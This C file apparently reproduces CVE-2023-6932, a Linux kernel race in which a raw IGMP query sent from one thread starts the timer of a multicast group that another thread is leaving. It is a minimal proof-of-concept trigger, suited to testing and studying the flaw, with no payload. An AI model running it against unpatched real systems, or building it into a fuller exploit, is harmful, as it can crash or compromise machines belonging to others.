// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2023-6932. A softirq answers an IGMP query by starting the timer of a group, which the other
// CPU has just left.
#include <arpa/inet.h>
#include <err.h>
#include <linux/igmp.h>
#include <pthread.h>

static int router;

static void *query(void *unused)
{
	struct igmphdr general = { .type = IGMP_HOST_MEMBERSHIP_QUERY, .code = 100 };
	struct sockaddr_in to = { .sin_family = AF_INET, .sin_addr = { htonl(INADDR_LOOPBACK) } };

	general.csum = htons(~(general.type << 8 | general.code));
	if (sendto(router, &general, sizeof(general), 0, (struct sockaddr *)&to, sizeof(to)) < 0)
		err(2, "sendto");
	return NULL;
}

int main(void)
{
	struct ip_mreq group = { { inet_addr("239.1.2.3") }, { htonl(INADDR_LOOPBACK) } };
	int member = socket(AF_INET, SOCK_DGRAM, 0);
	pthread_t thread;

	router = socket(AF_INET, SOCK_RAW, IPPROTO_IGMP);
	if (setsockopt(member, IPPROTO_IP, IP_ADD_MEMBERSHIP, &group, sizeof(group)))
		err(2, "join");
	if (pthread_create(&thread, NULL, query, NULL))
		errx(2, "pthread_create");
	if (setsockopt(member, IPPROTO_IP, IP_DROP_MEMBERSHIP, &group, sizeof(group)))
		err(2, "leave");
	pthread_join(thread, NULL);
	return 0;
}
